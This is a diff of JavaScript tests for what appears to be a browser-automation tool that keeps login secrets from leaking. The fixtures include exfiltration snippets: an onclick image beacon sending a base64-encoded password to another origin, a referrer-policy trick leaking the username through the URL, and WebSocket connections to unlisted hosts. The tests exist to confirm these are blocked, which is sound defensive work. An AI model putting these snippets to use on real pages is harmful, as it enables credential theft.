@@ -140,11 +140,14 @@ describeNeeding(['chromium', 'Xvfb'], 'a login', () => {
   test('cannot be sent to another listed host', async () => {
     routes['/hop'] = (_url, response) => redirect(response, `${other.origin}/session`, 307);
     const beacon = `<button id="tell" onclick="new Image().src = '${other.origin}/p?' + btoa(pass.value)">Tell</button>`;
+    const referring = `<meta name="referrer" content="unsafe-url">
+      <button id="tell" onclick="history.replaceState(0, '', '/of/' + user.value); new Image().src = '${other.origin}/p'">Tell</button>`;
     for (const [page, field, selector, command, target] of [
       [form(`${other.origin}/session`), 'password', '#pass', 'submit_form', '#in'],
       [form(`${other.origin}/session`, 'get'), 'username', '#user', 'submit_form', '#in'],
       [form('/hop'), 'password', '#pass', 'submit_form', '#in'],
       [form() + beacon, 'password', '#pass', 'click', '#tell'],
+      [form() + referring, 'username', '#user', 'click', '#tell'],
     ]) {
       routes['/astray'] = page;
       await open('/astray');
@@ -153,6 +156,49 @@ describeNeeding(['chromium', 'Xvfb'], 'a login', () => {
       expect(JSON.stringify(said)).toContain('"reason":"login"');
     }
     expect(other.requests).toEqual([]);
+  });
+
+  test('stays hidden where a page splits it over elements', async () => {
+    const pieces = (text, tag) => [...text].map((letter) => `<${tag}>${letter.replace('<', '&lt;')}</${tag}>`).join('');
+    routes['/split'] = `<p>${pieces(USER, 'b')} has</p>${pieces(PASSWORD, 'div')}`;
+    await open('/split');
+    expect((await client.must('extract_html', { selector: 'body' })).content).toBe(
+      '<body><p><b>***</b> has</p><div>***</div></body>',
+    );
+    expect((await client.must('snapshot')).content).toMatch(/^\*\*\* has\s+\*\*\*$/);
+  });
+
+  test('goes on a WebSocket, of a page or a worker, only to its own origin and to those that are listed for it', async () => {
+    const listed = await serve(routes, { address: '127.0.0.3' });
+    const opens = JSON.stringify([site, other, listed].map(({ origin }) => `${origin.replace('http', 'ws')}/live`));
+    const connects = (who) =>
+      `Promise.all(${opens}.map((url) => new Promise((done) => (new WebSocket(url + '?${who}').onclose = done))))`;
+    routes['/sockets'] = `<script>
+      const worker = new Worker(URL.createObjectURL(new Blob([\`${connects('worker')}.then(() => postMessage(0))\`])));
+      worker.onmessage = () => ${connects('page')}.then(() => (document.body.innerHTML = '<p id="done">Done'))</script>`;
+    const single = browserProject(
+      browserManifest([site, other, listed], {
+        browser: login('shop', site),
+        network: `websocket_origins = ["${listed.origin.replace('http', 'ws')}"]`,
+        commands: { execute_js: false },
+      }),
+    );
+    Object.assign(single.env, SECRETS);
+    const alone = await browse(single);
+    const said = [
+      await alone.must('navigate', { url: `${site.origin}/sockets` }),
+      await alone.must('wait_for', { selector: '#done' }),
+    ];
+    await alone.close();
+    const reached = [site, other, listed].map(
+      ({ requests }) => requests.filter((each) => each.includes('/live')).length,
+    );
+    expect(reached).toEqual([2, 0, 2]);
+    expect(said.flatMap(({ blocked_requests = [] }) => blocked_requests)).toContainEqual({
+      method: 'WEBSOCKET',
+      url: new URL(other.origin).host,
+      reason: 'not_in_websocket_origins',
+    });
   });
 
   test('stays hidden on a page that repeats it, and cannot be edited or probed into view', async () => {
